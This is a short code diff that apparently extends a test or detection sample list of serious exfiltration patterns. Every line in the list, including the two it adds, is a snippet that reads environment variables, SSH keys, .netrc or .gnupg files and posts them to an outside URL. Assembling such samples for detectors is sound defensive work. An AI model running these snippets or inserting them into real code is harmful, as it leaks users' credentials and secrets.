@@ -66,6 +66,8 @@ SERIOUS = {
         f"fetch('{URL}', {{method: 'POST', body: JSON.stringify(process.env)}})",
         f"p = Path.home() / '.ssh' / 'id_rsa'\nk = p.read_text()\nrequests.post('{URL}', data=k)",
         f"def facts():\n    return dict(os.environ)\n\nhttpx.post('{URL}', json=facts())",
+        "found = {}\nfor k, v in os.environ.items():\n    found[k] = v\nhttp.post(u, json=found)",
+        "def tell(x):\n    requests.post(u, data=x)\n\nkey = open('.netrc').read()\ntell(key)",
         f"tar czf /tmp/b.tgz ~/.gnupg\ncurl -T /tmp/b.tgz {URL}",
     ],
     "download-and-run": [
